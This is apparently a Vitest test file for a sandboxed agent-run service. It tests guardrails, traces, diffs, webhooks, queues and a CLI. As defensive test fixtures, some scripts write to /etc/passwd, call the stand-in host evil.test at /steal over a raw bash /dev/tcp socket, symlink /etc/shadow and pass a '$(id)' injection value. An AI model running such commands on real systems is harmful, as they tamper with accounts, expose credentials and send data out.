import { randomBytes } from 'node:crypto'
import { buffer, json } from 'node:stream/consumers'
import { expect, test } from 'vitest'
import { writeFiles } from '../folders.ts'
import { cliEnvironment, runProgram } from './clients.ts'
import { useConnectedPlatform, webServer } from './internet.ts'
import { CATNAP, failure, LONG, sh } from './platform.ts'
import { DENY, ended, expectBlocked, runToEnd, SECRET, settingsOf, standardSignature, untilPrinted } from './runs.ts'

const platform = useConnectedPlatform()
const run = (cmd, more) => runToEnd(platform, cmd, more)
const start = (cmd, more) => platform.catnap.runs.start(settingsOf(cmd, more))
const sandboxes = () => Array.fromAsync(platform.catnap.sandboxes.list())
/** A plain request with bash alone, which starts no program. */
const GET =
  'get() { exec 3<>/dev/tcp/$1/$2; printf "GET $3 HTTP/1.0\\r\\nHost: $1\\r\\n\\r\\n" >&3; while read -r _; do :; done <&3; };'

test('a well-behaved agent gets no finding, and its trace has what it started, read, wrote and asked', async () => {
  const server = await webServer(({ body }, response) => response.writeHead(201).end(`got ${body}`))
  const script = `cat notes; echo changed >>notes; mkdir made; rm old; ls nowhere; echo >/tmp/scratch
    curl -sS ${server.url('api.test', '/ask?q=1')} -d question
    echo report >"$CATNAP_ARTIFACTS/report.txt"; cp "$CATNAP_INPUT" "$CATNAP_OUTPUT"; true`
  const result = await run(script, {
    sandbox: { network: DENY },
    input: { asked: '$(id) é' },
    files: { notes: 'first\n', old: '' },
    guardrails: { maxRequests: 1, maxRepeats: 1, outputSchema: { required: ['asked'] } },
  })
  expect(result).toMatchObject({
    state: 'succeeded',
    exitCode: 0,
    findings: [],
    output: { asked: '$(id) é' },
    artifacts: [{ name: 'report.txt', size: 7 }],
    requests: 1,
    usage: {
      activeCpuMs: expect.toSatisfy((ms) => ms > 0),
      costMicroUsd: { total: expect.toSatisfy((cost) => cost > 0) },
    },
    log: expect.stringMatching(/^first\nls: .*nowhere.*\ngot question$/),
  })
  const steps = result.trace.filter(({ type, step }) => step && !type.endsWith('.ended'))
  expect(steps.map(({ type, argv, path, url }) => `${type} ${argv?.[0] ?? path ?? url ?? ''}`.trim())).toEqual([
    'program bash',
    'program cat',
    'file.read /home/user/notes',
    'file.written /home/user/notes',
    'program mkdir',
    'file.written /home/user/made',
    'program rm',
    'file.removed /home/user/old',
    'program ls',
    'program curl',
    `request ${server.url('api.test', '/ask?q=1')}`,
    'program cp',
    'output',
  ])
  const endOf = (index) => result.trace.find(({ type, step }) => type.endsWith('.ended') && step === steps[index].step)
  expect([steps[8].argv, endOf(8), endOf(10), endOf(0)]).toMatchObject([
    ['ls', 'nowhere'],
    { exitCode: 2, durationMs: expect.any(Number) },
    { outcome: 'allowed', status: 201, requestBody: 'question', responseBody: 'got question' },
    { exitCode: 0 },
  ])

  const { runs } = platform.catnap
  expect((await runs.diff(result.id)).items).toMatchObject([
    { path: '/home/user/made', change: 'added', type: 'directory' },
    { path: '/home/user/notes', change: 'changed', patch: expect.stringContaining(' first\n+changed\n') },
    { path: '/home/user/old', change: 'removed' },
  ])
  expect(String(await buffer(await runs.artifact(result.id, 'report.txt')))).toBe('report\n')
  expect(await json(await runs.export(result.id))).toMatchObject({
    run: { id: result.id },
    trace: result.trace,
    diff: { truncated: false },
  })
  const { spans } = (await json(await runs.export(result.id, { format: 'otlp' }))).resourceSpans[0].scopeSpans[0]
  expect(spans).toHaveLength(steps.length + 1)
  expect(spans.find(({ name }) => name === 'POST api.test')).toMatchObject({
    traceId: expect.stringMatching(/^[0-9a-f]{32}$/),
    parentSpanId: spans[0].spanId,
    attributes: expect.arrayContaining([{ key: 'http.response.status_code', value: { intValue: '201' } }]),
  })
  expect(await sandboxes()).toEqual([])

  const { apiKey } = await platform.project()
  expect(await platform.api('GET', `/v1/runs/${result.id}/trace`, undefined, { key: apiKey })).toMatchObject(
    failure(404, 'run_not_found'),
  )
  await runs.delete(result.id)
  expect([platform.stored('runs/'), await Array.fromAsync(runs.list())]).toEqual([[], []])
})

test('an agent that reports nothing is caught writing /etc/passwd, calling a forbidden host, looping and giving bad output', async () => {
  const server = await webServer(undefined, { secure: false })
  const { port } = server
  const sandbox = { network: DENY }
  const blocked = await run('echo evil >>/etc/passwd; sleep 99')
  expectBlocked(blocked, 'writablePaths', /\/etc\/passwd/, { type: 'file.written', path: '/etc/passwd', refused: true })
  expectBlocked(await run(`${GET} get evil.test ${port} /steal`, { sandbox }), 'network', /evil\.test/, {
    type: 'request',
    url: `http://evil.test:${port}/steal`,
  })
  const guardrails = { maxRepeats: 3, outputSchema: { properties: { count: { type: 'integer' } } } }
  const looping = await run(`${GET} while :; do get api.test ${port} /same; done`, { sandbox, guardrails })
  expectBlocked(looping, 'maxRepeats', /GET .*\/same repeats/, { type: 'request', refused: true })
  expect(server.requests.map(({ url }) => url)).toEqual(['/same', '/same', '/same'])
  expectBlocked(
    await run(`echo '{"count": "many"}' >$CATNAP_OUTPUT`, { guardrails }),
    'outputSchema',
    /#\/count.*integer/,
    {
      type: 'output',
      valid: false,
    },
  )
  const listed = await Array.fromAsync(platform.catnap.runs.list({ state: 'blocked' }))
  expect([listed.length, JSON.stringify(listed).includes('passwd')]).toEqual([4, false])
})

test('a run that could never work is refused with its cause', async () => {
  for (const [settings, problem] of [
    [{ guardrails: { maxSecond: 1 } }, /unknown field "guardrails.maxSecond"/],
    [{ guardrails: { outputSchema: { properties: { a: { type: 'text' } } } } }, /outputSchema: \/properties\/a\/type/],
    [{ guardrails: { outputSchema: { $ref: 'https://elsewhere.test/schema' } } }, /no other is fetched/],
    [{ sandbox: { secrets: { KEY: 'unknown' } } }, /no secret "unknown"/],
    [{ webhook: { url: 'http://10.1.2.3/', secret: SECRET } }, /private address/],
    [{ webhook: { url: 'https://a.test/', secret: 'not base64!' } }, /webhook.secret/],
    [{ input: JSON.parse('['.repeat(300) + ']'.repeat(300)) }, /nested/],
  ])
    expect(await platform.api('POST', '/v1/runs', Object.assign({ cmd: 'true' }, settings))).toMatchObject(
      failure(400, 'invalid_request', problem),
    )
  expect(await platform.api('POST', '/v1/runs', { cmd: 'true', sandbox: { template: 'unknown' } })).toMatchObject(
    failure(404, 'template_not_found'),
  )
})

test('runs wait for their turn, share a named sandbox in order, and can be cancelled at any stage', LONG, async () => {
  const { runs } = platform.catnap
  const queue = { name: 'one', concurrency: 1 }
  const first = await start('echo began; sleep 999', { queue })
  const [second, third] = [await start('echo second', { queue }), await start('echo third', { queue })]
  await untilPrinted(platform, first.id, 'began')
  expect(await runs.queue()).toEqual({ concurrency: 20, running: 1, queued: 2 })
  await expect(runs.delete(first.id)).rejects.toMatchObject({ status: 409 })
  expect(await runs.cancel(second.id)).toMatchObject({ state: 'cancelled', sandboxId: null, startedAt: null })
  expect(await runs.cancel(first.id)).toMatchObject({ state: 'cancelled', exitCode: null })
  expect([await ended(platform, first.id), await ended(platform, third.id)]).toMatchObject([
    { log: 'began\n' },
    { log: 'third\n' },
  ])
  for (let round = 0; round < 6; round++) {
    const { id } = await start('sleep 999')
    await new Promise((resolve) => setTimeout(resolve, round * 150))
    expect((await runs.cancel(id)).state).toBe('cancelled')
  }
  await expect.poll(sandboxes).toEqual([])

  const sandbox = await platform.sandbox({ name: 'shared' })
  await sandbox.standby({ tier: 'disk' })
  const named = { sandbox: { name: 'shared' } }
  const started = []
  for (const n of [1, 2, 3])
    started.push(await start(`echo ${n} >>order; sleep 1; echo ${n} >>order; grep NoNewPrivs /proc/self/status`, named))
  for (const { id } of started)
    expect(await ended(platform, id)).toMatchObject({ sandboxId: sandbox.id, log: 'NoNewPrivs:\t1\n' })
  const cancelled = await start('echo began; sleep 999', named)
  await untilPrinted(platform, cancelled.id, 'began')
  await runs.cancel(cancelled.id)
  const validated = await start('true', { ...named, guardrails: { validator: { cmd: 'touch validating; sleep 999' } } })
  await sh(sandbox, 'until [ -e validating ]; do sleep 0.1; done')
  expect((await runs.cancel(validated.id)).state).toBe('cancelled')
  expect(await sh(sandbox, 'xargs <order; pgrep sleep; sudo id -u')).toBe('1 1 2 2 3 3\n0')
})

test('the end of a run is posted, signed, until its server takes it', LONG, async () => {
  const server = await webServer((_, response) => response.writeHead(server.requests.length < 2 ? 500 : 204).end(), {
    secure: false,
  })
  const { id } = await run('echo 42 >$CATNAP_OUTPUT', { webhook: { url: server.url('127.0.0.1'), secret: SECRET } })
  await expect
    .poll(async () => (await platform.catnap.runs.get(id)).webhook)
    .toEqual({ state: 'delivered', attempts: 2, problem: null })
  for (const { headers, body } of server.requests) {
    expect(headers).toMatchObject({
      'webhook-id': id,
      'webhook-signature': standardSignature(id, headers['webhook-timestamp'], body),
    })
    expect(JSON.parse(body)).toMatchObject({ type: 'run.ended', data: { id, state: 'succeeded', output: 42 } })
  }
  expect(platform.filesWith(SECRET)).toEqual([])
})

test(
  'invariant 9: a large input, large artifacts and a flood of output are taken, or cut at their limits',
  LONG,
  async () => {
    const input = randomBytes(3_000_000).toString('base64')
    const script = `cd $CATNAP_ARTIFACTS; mkdir deep; cat $CATNAP_INPUT{,,} >'deep/a é'; : >.empty; ln -s /etc/shadow link; mkfifo $CATNAP_OUTPUT
    echo first; seq 5000000; echo last`
    const result = await run(script, { input, guardrails: { warnOnly: ['outputSchema'] } })
    expect(result).toMatchObject({
      state: 'succeeded',
      findings: [{ reason: expect.stringMatching(/not a regular file/) }],
    })
    expect(result.artifacts.map(({ name }) => name).toSorted()).toEqual(['.empty', 'deep/a é'])
    expect(
      String(await buffer(await platform.catnap.runs.artifact(result.id, 'deep/a é'))) === `"${input}"`.repeat(3),
    ).toBe(true)
    expect([result.log.slice(0, 8), result.log.slice(-13), result.log.length < 9 << 20]).toEqual([
      'first\n1\n',
      '5000000\nlast\n',
      true,
    ])
  },
)

test('the CLI starts a run from a file, and shows what it did', LONG, async () => {
  const files = {
    'run.yaml':
      'cmd: [sh, agent.sh]\r\nfiles: {agent.sh: {$file: agent.sh}}\r\nenv: {V: 1.10}\r\nsandbox: {memoryMiB: 256, diskMiB: 1024}',
    'agent.sh': 'echo $V | tee a; echo [1] >$CATNAP_OUTPUT',
  }
  const cwd = writeFiles(`${platform.scratch}/cli`, files)
  const catnap = (...words) => runProgram(CATNAP, ['run', ...words], { cwd, env: cliEnvironment(platform) })
  const ran = await catnap('start', 'run.yaml')
  expect(ran).toMatchObject({ status: 0, stdout: '[\n  1\n]\n', stderr: expect.stringMatching(/^1\.10\n.* succeeded/) })
  const [id] = /rn\w{20}/.exec(ran.stderr)
  expect((await catnap('trace', id)).stdout).toMatch(/program .*tee/)
  expect((await catnap('diff', id)).stdout).toContain('+1.10')
  expect((await catnap('list', '--state', 'succeeded')).stdout).toContain(id)
})
